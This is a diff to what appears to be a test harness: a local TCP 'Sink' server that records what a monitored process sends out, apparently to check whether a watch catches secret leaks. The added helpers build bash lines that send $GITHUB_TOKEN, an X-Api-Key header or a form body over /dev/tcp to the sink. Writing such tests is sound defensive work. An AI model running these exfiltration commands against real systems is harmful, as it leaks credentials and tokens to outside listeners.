@@ -88,9 +88,11 @@ def end(process):
 class Sink:
     """A TCP server outside the watch. What it received is the ground truth."""
 
-    def __init__(self):
-        self.server = socket.create_server(("127.0.0.1", 0))
+    def __init__(self, address="127.0.0.1"):
+        self.server = socket.create_server((address, 0))
         self.port = self.server.getsockname()[1]
+        self.endpoint = f"{address}:{self.port}"
+        self.device = f"/dev/tcp/{address}/{self.port}"
         self.received = []
         threading.Thread(target=self.serve, daemon=True).start()
 
@@ -103,7 +105,16 @@ class Sink:
 
     def leak(self, value="$GITHUB_TOKEN"):
         """A line of bash that sends a value here."""
-        return f'echo "{value}" >/dev/tcp/127.0.0.1/{self.port}'
+        return f'echo "{value}" >{self.device}'
+
+    def login(self, value, header="X-Api-Key"):
+        """The same, in a request's header."""
+        return f'printf %b "GET / HTTP/1.1\\r\\n{header}: {value}\\r\\n\\r\\n" >{self.device}'
+
+    def post(self, form):
+        """The same, in a request's body."""
+        head = "POST / HTTP/1.1\\r\\nContent-Length: ${#form}\\r\\n\\r\\n"
+        return f'form="{form}"; printf %b "{head}$form" >{self.device}'
 
     def close(self):
         self.server.shutdown(socket.SHUT_RDWR)
